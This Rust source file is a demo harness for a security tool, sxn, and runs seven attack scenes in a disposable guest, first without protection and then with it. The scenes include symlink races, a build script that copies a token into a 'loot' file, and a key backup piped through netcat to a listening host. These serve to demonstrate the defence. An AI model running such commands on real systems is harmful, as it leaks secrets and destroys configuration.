//! `cargo xtask demo`: what each protection is for, without sxn and with it.

use std::os::unix::process::CommandExt;
use std::process::{ExitCode, Stdio};

use sxn_api::methods::ClearSecret;

use crate::harness::far::{self, PORT, THERE};
use crate::harness::guest::EXT4;
use crate::harness::prelude::*;

struct Scene {
    title: &'static str,
    /// A script that is not shown.
    props: &'static str,
    /// Each step's user and command. They run in one shell of root's, as a script would.
    /// What stands between `«` and `»` is left out without sxn.
    steps: &'static [(&'static str, &'static str)],
    /// Succeeds when the harm is done.
    harmed: &'static str,
    harm: &'static str,
}

const SCENES: [Scene; 7] = [
    Scene {
        title: "A start script hands a log to its service, which has made the log a link",
        props: "",
        steps: &[
            ("service", "ln -s ../etc/secret logs/error.log"),
            ("root", "chown service logs/error.log"),
        ],
        harmed: "[ $(stat -c %U etc/secret) = service ]",
        harm: "the service now owns root's secret",
    },
    Scene {
        title: "A script checks that a temporary name is free, and another user takes it",
        props: "",
        steps: &[
            ("root", "[ ! -e drop/dump ]"),
            ("mallory", "touch drop/dump"),
            ("root", "cat etc/secret > drop/dump"),
        ],
        harmed: "[ -s drop/dump ]",
        harm: "mallory's file holds the secret",
    },
    Scene {
        title: "A clean-up job empties a user's cache, which has become a link",
        props: "",
        steps: &[("mallory", "ln -s ../etc home/cache"), ("root", "rm -f home/cache/config")],
        harmed: "[ ! -e etc/config ]",
        harm: "the system's configuration is gone",
    },
    Scene {
        title: "A test program calls mkdir from libc, and then from injected code",
        props: "",
        steps: &[
            ("root", "«sxnctl profile learn --exact --no-order -o subject.toml -- subject libc:mkdir:try code»"),
            ("root", "«sxnctl policy load subject.toml»"),
            ("root", "subject libc:mkdir:own anonymous:mkdir:injected"),
        ],
        harmed: "[ -d injected ]",
        harm: "the injected code has made its call",
    },
    Scene {
        title: "An upgrade is killed halfway",
        props: "echo 'rm etc/config; kill -KILL $$; echo new > etc/config' > upgrade",
        steps: &[("root", "cat upgrade"), ("root", "«sxnctl tx run -- »sh upgrade")],
        harmed: "[ ! -e etc/config ]",
        harm: "there is neither an old nor a new configuration",
    },
    Scene {
        title: "A downloaded build script helps itself to a token",
        props: "cd home; mkdir project; echo token > .token; echo 'cat ../.token > loot' > project/build
                chown -R mallory .; cd project",
        steps: &[
            ("mallory", "cat build"),
            ("mallory", "«sxnctl sandbox run --exec /usr --write . -- »sh build"),
        ],
        harmed: "[ -s home/project/loot ]",
        harm: "the script has the token",
    },
    Scene {
        title: "A backup of a key goes to the wrong machine",
        props: "far='nsenter --net=/run/netns/far'; $far nc -lN 9000 > received &
                until $far ss -Hltn | grep -q .; do sleep 0.1; done",
        steps: &[
            ("root", "«sxnctl secret add vault/key»"),
            ("root", "gzip -c vault/key > backup.gz"),
            ("root", "«sxnctl secret why backup.gz»"),
            ("root", "nc -N 192.0.2.2 9000 < backup.gz"),
        ],
        harmed: "[ -s received ]",
        harm: "the other machine has the key",
    },
];

impl Scene {
    fn script(&self, with_sxn: bool) -> String {
        let step = |(user, command): &(&str, &str)| {
            let pieces = command.split(['«', '»']).step_by(if with_sxn { 1 } else { 2 });
            let command = Some(pieces.collect::<String>()).filter(|text| !text.is_empty())?;
            let prefix = match *user {
                "root" => String::new(),
                _ => format!("setpriv --reuid {user} --regid {user} --clear-groups "),
            };
            Some(format!("echo '{user}$ {command}'; {prefix}{command} || true\n"))
        };
        let steps: String = self.steps.iter().filter_map(step).collect();
        format!("exec 2>&1\n{}\n{steps}wait", self.props)
    }

    fn play(&self, with_sxn: bool) -> bool {
        enter(EXT4);
        println!("\n  {}.", self.title);
        let output = must(&self.script(with_sxn));
        if with_sxn {
            // A tainted command may have complained.
            sxnd::call(ClearSecret { path: None, pid: Some(std::process::id()) });
        }
        output.lines().for_each(|line| println!("    {line}"));
        let harmed = sh(ROOT, self.harmed);
        println!(
            "    => {}",
            if harmed { format!("HARM: {}", self.harm) } else { "no harm".into() }
        );
        harmed
    }
}

pub fn run() {
    far::connect();
    println!("\nWithout sxn:");
    assert!(SCENES.iter().all(|scene| scene.play(false)));
    println!("\nStarting sxnd, with nothing configured. The kernel verifies its programs first.");
    sxnd::start();
    print!("\nroot$ sxnctl status\n{}\nWith sxn:\n", sxnctl("status").exits(0).out);
    assert!(!SCENES.iter().any(|scene| scene.play(true)));
    print!("\nroot$ sxnctl tail --no-follow\n{}", sxnctl("tail --no-follow").exits(0).out);
}

const WELCOME: &str = "
You are root in a guest that is thrown away when you exit. sxnd is enforcing. Try:

  as-user service ln -s ../etc/secret logs/error.log; chown service logs/error.log
  sxnctl profile learn --exact --no-order -o subject.toml -- subject libc:mkdir:own code
  sxnctl policy load subject.toml; subject libc:mkdir:mine anonymous:mkdir:injected
  sxnctl tx run --review -- sh -c 'echo more >> etc/config; rm etc/secret'
  sxnctl secret add vault/key; gzip < vault/key | nc -w 2 192.0.2.2 9000; cat received
  as-user mallory sxnctl sandbox run --exec /usr --write home -- cat etc/config
  sxnctl tail --no-follow; sxnctl top

mallory and service are users. The machine 192.0.2.2 puts what it gets in `received`.
";

/// `cargo xtask demo --shell`.
pub fn shell() -> ExitCode {
    far::connect();
    enter(EXT4);
    let as_user = "#!/bin/sh\nuser=$1; shift; exec setpriv --reuid $user --regid $user --init-groups \"$@\"\n";
    file("/usr/bin/as-user", as_user, ROOT, 0o755);
    must(&format!("{THERE} nc -dlk {PORT} > received 2>/dev/null &"));
    println!("Starting sxnd. The kernel verifies its programs first.");
    sxnd::start_with(command("sxnd").process_group(0));
    println!("{WELCOME}");
    let mut bash = command("bash");
    bash.arg("--norc")
        .env("PS1", "root@guest# ")
        .envs(std::env::var("TERM").map(|term| ("TERM", term)));
    bash.stdin(Stdio::inherit()).status().unwrap();
    ExitCode::SUCCESS
}
